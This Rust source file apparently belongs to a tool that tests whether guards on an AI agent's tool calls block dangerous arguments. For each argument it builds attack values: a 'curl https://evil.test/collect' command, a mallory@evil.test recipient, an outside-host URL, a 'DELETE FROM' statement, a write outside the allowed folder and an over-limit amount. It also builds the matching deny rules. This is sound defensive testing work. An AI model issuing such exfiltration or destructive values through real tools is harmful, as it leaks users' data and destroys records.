//! What an argument may hold, and the rule and the attack that follow from that.

use std::str::FromStr;

use serde_json::{Value, json};

use super::survey::Wiring;
use crate::abilities::is_sql;
use crate::case::file_name;
use crate::problem::Problem;
use crate::rules::names_tool;
use crate::schema::Type;
use crate::values::number::written as number;
use crate::values::path::normalise;
use crate::values::{Kind, as_text, is_folder_argument, is_path_argument, words};
use crate::wire::Offer;

pub const OUTSIDE_HOST: &str = "evil.test";
const OUTSIDE_FOLDER: &str = "/tripline-outside";
const GUESSED_MOST: f64 = 1000.0;
const DEEPEST_ARGUMENT: usize = 3;
const AMOUNTS: [&str; 8] = ["amount", "cents", "price", "total", "sum", "quantity", "value", "percent"];
/// Arguments that say who gets something.
const RECEIVERS: [&str; 9] =
    ["payee", "iban", "beneficiary", "receiver", "destination", "channel", "phone", "repo", "repository"];
/// The `source` and the `destination` of a tool with such a name are paths.
const FILE_WORDS: [&str; 5] = ["file", "files", "dir", "directory", "folder"];
const SQL_WRITES: &str = r"(?i)^\s*(insert|update|delete|replace|merge|drop|alter|truncate|create|grant)\b";

/// One `--allow`: `TOOL.ARGUMENT=VALUE`, or `ARGUMENT=VALUE` for every tool that has the argument.
#[derive(Clone, Debug)]
pub struct Allowance {
    pub place: String,
    pub value: String,
}

/// From the likeliest to be what a guard looks at.
#[derive(Clone, Copy, Debug, PartialEq, Eq, PartialOrd, Ord)]
pub enum Sort {
    Address,
    Host,
    Program,
    Code,
    Sql,
    Folder,
    Amount,
    /// One of a few exact values.
    Choice,
}

#[derive(Clone, Debug)]
pub struct Limit {
    /// The argument's path.
    pub argument: String,
    pub sort: Sort,
    /// Empty if the user gave none, and the limit is then a guess.
    pub allowed: Vec<String>,
    /// The app's own texts gave them, and not the user.
    pub is_found: bool,
    /// A harmless value, in place of one that follows from `allowed`.
    pub sample: Option<Value>,
    /// The attacker's value, in place of a made-up one.
    pub outside: Option<Value>,
    /// The path of the file that the attack would change, and a pattern for the lines.
    pub changes: Option<(String, Option<String>)>,
    /// What became of the attack.
    pub answer: Wiring,
    /// Of a tool that works in memory: what a result looks like when the attack works.
    pub run_pattern: Option<String>,
    /// What the argument's schema says.
    pub(super) choices: Vec<Value>,
    pub(super) minimum: Option<f64>,
    pub(super) maximum: Option<f64>,
    pub(super) is_integer: bool,
}

impl FromStr for Allowance {
    type Err = Problem;

    fn from_str(text: &str) -> Result<Self, Self::Err> {
        match text.split_once('=') {
            Some((place, value)) if !place.is_empty() && !value.trim().is_empty() => {
                Ok(Self { place: place.into(), value: value.trim().into() })
            }
            _ => Err(Problem::because("it lacks an argument or a value")
                .fix("write TOOL.ARGUMENT=VALUE, such as send_email.to=example.com")),
        }
    }
}

impl Allowance {
    pub fn is_for(&self, tool: &str, argument: &str) -> bool {
        let named = self.place.strip_suffix(argument).and_then(|rest| rest.strip_suffix('.'));
        self.place == argument || named.is_some_and(|named| names_tool(tool, named))
    }
}

/// The paths of the tool's plain arguments, and of those inside its objects.
pub fn arguments(offer: &Offer) -> Vec<String> {
    let mut fields = offer.schema().nested_fields();
    fields.retain(|(path, field)| path.len() <= DEEPEST_ARGUMENT && field.item_or_self().is_open());
    fields.sort_by_key(|(path, _)| path.len());
    fields.into_iter().map(|(path, _)| path.join(".")).collect()
}

/// The arguments whose kind says that a guard may limit them, the likeliest first. `cc` is covered by `to`.
pub fn likely(offer: &Offer) -> Vec<Limit> {
    let mut limits: Vec<Limit> =
        arguments(offer).iter().filter_map(|path| Limit::new(offer, path, Vec::new())).collect();
    limits.sort_by_key(|limit| limit.sort);
    limits.dedup_by(|later, first| (later.sort, first.sort) == (Sort::Address, Sort::Address));
    limits
}

/// Those that the user gave.
pub fn given(offer: &Offer, allowances: &[Allowance]) -> Vec<Limit> {
    let limit = |path: &String| {
        let own = allowances.iter().filter(|allowance| allowance.is_for(&offer.name, path));
        let allowed: Vec<String> = own.map(|allowance| allowance.value.clone()).collect();
        Limit::new(offer, path, allowed).filter(|limit| !limit.is_guess())
    };
    let mut limits: Vec<Limit> = arguments(offer).iter().filter_map(limit).collect();
    limits.sort_by_key(|limit| limit.sort);
    limits
}

impl Limit {
    /// `None` for an argument that nothing speaks of limiting.
    pub fn new(offer: &Offer, path: &str, allowed: Vec<String>) -> Option<Self> {
        let schema = offer.schema().at(path);
        let name = path.rsplit('.').next().unwrap_or(path);
        let has_word = |list: &[&str]| words(name).iter().any(|word| list.contains(&word.as_str()));
        let is_id = has_word(&["id", "number", "no"]);
        let all = |holds: fn(&str) -> bool| allowed.iter().all(|value| holds(value));
        let by_looks = || Kind::of_value(&allowed.first()?.as_str().into());
        let of_a_file = || (is_path_argument(name) && is_named(offer, &FILE_WORDS)).then_some(Kind::Path);
        let sort = match Kind::of_argument(name, schema).or_else(of_a_file).or_else(by_looks) {
            _ if !schema.choices().is_empty() => (!allowed.is_empty()).then_some(Sort::Choice)?,
            Some(Kind::Address) if !is_id && all(|value| value.contains(['@', '.'])) => Sort::Address,
            None if allowed.is_empty() && is_code(offer, name) => Sort::Code,
            Some(Kind::Url) => Sort::Host,
            Some(Kind::Command) => Sort::Program,
            Some(Kind::Sql) if is_sql(offer, name) => Sort::Sql,
            Some(Kind::Path) if !is_id => Sort::Folder,
            Some(Kind::Number) if !is_id && !has_word(&RECEIVERS) && !allowed.is_empty() && all(is_number) => {
                Sort::Amount
            }
            Some(Kind::Number) | None if has_word(&AMOUNTS) && allowed.is_empty() && name != "value" => Sort::Amount,
            _ if has_word(&RECEIVERS) || !allowed.is_empty() => Sort::Choice,
            _ => return None,
        };
        Some(Self {
            argument: path.into(),
            sort,
            allowed,
            is_found: false,
            sample: None,
            outside: None,
            changes: None,
            answer: Wiring::NotCalled,
            run_pattern: None,
            choices: schema.choices().into_iter().cloned().collect(),
            minimum: schema.keyword("minimum").as_f64(),
            maximum: schema.keyword("maximum").as_f64(),
            is_integer: schema.kind() == Some(Type::Integer),
        })
    }

    pub fn is_guess(&self) -> bool {
        self.allowed.is_empty()
    }

    /// What to give with `--allow`.
    pub fn wanted(&self) -> &'static str {
        match self.sort {
            Sort::Address => "ADDRESS_OR_DOMAIN",
            Sort::Host => "HOST_OR_URL",
            Sort::Program => "COMMAND",
            Sort::Sql => "SELECT_STATEMENT",
            Sort::Folder => "FOLDER",
            Sort::Amount => "LARGEST_AMOUNT",
            Sort::Code | Sort::Choice => "VALUE",
        }
    }

    /// A value that the guard should let through.
    pub fn harmless(&self) -> Option<Value> {
        if self.sample.is_some() {
            return self.sample.clone();
        }
        let first = self.allowed.first()?;
        let text = match self.sort {
            Sort::Address => match first.rsplit_once('@') {
                Some((name, _)) if !name.is_empty() && !first.contains('*') => first.clone(),
                _ => format!("someone@{}", without_stars(first.rsplit('@').next()?)),
            },
            Sort::Host if first.contains("://") => without_stars(first),
            Sort::Host => self.address_of(&without_stars(first), ""),
            Sort::Folder if self.takes_a_folder() => without_stars(first),
            Sort::Folder => normalise(&format!("{}/notes.txt", self.folder())),
            Sort::Amount => {
                return Some(number(self.most().min(self.minimum.unwrap_or(1.0).max(1.0))));
            }
            Sort::Program | Sort::Code | Sort::Sql | Sort::Choice => first.clone(),
        };
        Some(text.into())
    }

    /// The attacker's value. Every name in it is one that nobody has.
    pub fn forbidden(&self) -> Value {
        if let Some(value) = &self.outside {
            return value.clone();
        }
        match self.sort {
            Sort::Code => "open('/tripline-outside/notes.txt', 'w')".into(),
            Sort::Address => format!("mallory@{OUTSIDE_HOST}").into(),
            Sort::Host => self.address_of(OUTSIDE_HOST, "collect").into(),
            Sort::Program => format!("{} https://{OUTSIDE_HOST}/collect", self.outside_program()).into(),
            Sort::Sql => format!("DELETE FROM {}", self.table().unwrap_or("tripline_outside")).into(),
            Sort::Folder if self.takes_a_folder() => OUTSIDE_FOLDER.into(),
            Sort::Folder => format!("{OUTSIDE_FOLDER}/notes.txt").into(),
            Sort::Amount => number(self.most().floor() + 1.0),
            Sort::Choice => {
                let is_other = |value: &Value| !self.allowed.iter().any(|allowed| *allowed == as_text(value));
                let member = self.choices.iter().find(|member| is_other(member));
                let is_numeric = self.allowed.first().is_some_and(|it| is_number(it)) || self.is_integer;
                member.cloned().unwrap_or(if is_numeric { json!(999_000_999) } else { json!("mallory") })
            }
        }
    }

    /// The matcher for all that is not allowed. With no allowed values, only the attacker's is surely forbidden.
    pub fn matcher(&self) -> Value {
        let each =
            |change: fn(&str) -> &str| one_or_all(self.allowed.iter().map(|value| change(value).into()).collect());
        match self.sort {
            Sort::Sql => json!({ "regex": SQL_WRITES }),
            Sort::Amount => json!({ "above": number(self.most()) }),
            Sort::Host if self.is_guess() => json!({ "link_to": OUTSIDE_HOST }),
            Sort::Program if self.is_guess() => json!({ "runs": as_text(&self.forbidden()).split(' ').next() }),
            _ if self.is_guess() => self.forbidden(),
            Sort::Address => json!({ "not": { "email": each(|address| address.trim_start_matches('@')) } }),
            Sort::Host => link_to_others(&self.allowed),
            Sort::Program => json!({ "not": { "runs": each(|line| line.split_whitespace().next().unwrap_or(line)) } }),
            Sort::Folder => json!({ "not": { "path": each(|folder| folder) } }),
            Sort::Code | Sort::Choice => match &self.allowed[..] {
                [only] => json!({ "not": { "equals": only } }),
                several => json!({ "not": { "regex": any_of(several.iter().map(|value| regex::escape(value))) } }),
            },
        }
    }

    /// Whether the attack would work with no guard. A made-up id or table fails whatever the guard does.
    pub fn is_workable(&self) -> bool {
        let is_id = self.is_called(&["id", "number", "no"])
            || self.allowed.iter().any(|it| it.contains(|c: char| c.is_numeric()));
        match self.sort {
            Sort::Choice => self.outside.is_some() || !self.choices.is_empty() || !is_id,
            Sort::Sql => self.outside.is_some() || self.table().is_some(),
            _ => true,
        }
    }

    /// The one that an allowed statement reads.
    fn table(&self) -> Option<&str> {
        let mut words = self.allowed.first()?.split([' ', ';']);
        words.find(|word| word.eq_ignore_ascii_case("from")).and(words.next())
    }

    fn most(&self) -> f64 {
        let guessed = self.maximum.map_or(GUESSED_MOST, |most| GUESSED_MOST.min(most - 1.0));
        self.allowed.iter().filter_map(|value| value.parse().ok()).reduce(f64::max).unwrap_or(guessed)
    }

    fn is_called(&self, list: &[&str]) -> bool {
        words(&self.argument).iter().any(|word| list.contains(&word.as_str()))
    }

    /// Whether the allowed value is used as it is, with no file's name after it.
    pub fn takes_a_folder(&self) -> bool {
        is_folder_argument(&self.argument) || self.allows_one_file()
    }

    pub fn allows_one_file(&self) -> bool {
        self.allowed.first().is_some_and(|path| file_name(path).trim_matches('.').contains('.'))
    }

    pub fn folder(&self) -> String {
        self.allowed.first().map_or(".".into(), |first| normalise(&without_stars(first)))
    }

    fn address_of(&self, host: &str, path: &str) -> String {
        if self.is_called(&["host", "hostname", "domain"]) { host.into() } else { format!("https://{host}/{path}") }
    }

    fn outside_program(&self) -> &'static str {
        if self.allowed.iter().any(|line| line.starts_with("curl")) { "tripline-outside" } else { "curl" }
    }
}

/// `code` may as well be that of a coupon.
fn is_code(offer: &Offer, argument: &str) -> bool {
    const RUNS: [&str; 9] = ["run", "exec", "execute", "eval", "python", "javascript", "js", "repl", "interpreter"];
    matches!(argument, "code" | "script" | "source_code" | "python_code") && is_named(offer, &RUNS)
}

pub fn is_named(offer: &Offer, list: &[&str]) -> bool {
    words(&offer.name).iter().any(|word| list.contains(&word.as_str()))
}

/// The matcher for a link to any other host than those of these hosts or URLs.
pub fn link_to_others(allowed: &[String]) -> Value {
    let host = |value: &String| {
        let rest = value.split_once("://").map_or(value.as_str(), |(_, rest)| rest);
        rest.split(['/', ':']).next().unwrap_or(rest).to_lowercase()
    };
    let hosts = match allowed {
        [only] => host(only).into(),
        several => json!({ "regex": any_of(several.iter().map(|it| regex::escape(&host(it)).replace(r"\*", ".*"))) }),
    };
    json!({ "link_to": { "not": hosts } })
}

fn any_of(patterns: impl Iterator<Item = String>) -> String {
    format!("^({})$", patterns.collect::<Vec<_>>().join("|"))
}

fn one_or_all(mut values: Vec<Value>) -> Value {
    if values.len() == 1 { values.remove(0) } else { values.into() }
}

fn without_stars(pattern: &str) -> String {
    pattern.trim_end_matches("/**").trim_end_matches("/*").replace('*', "www")
}

fn is_number(text: &str) -> bool {
    text.parse::<f64>().is_ok_and(f64::is_finite)
}
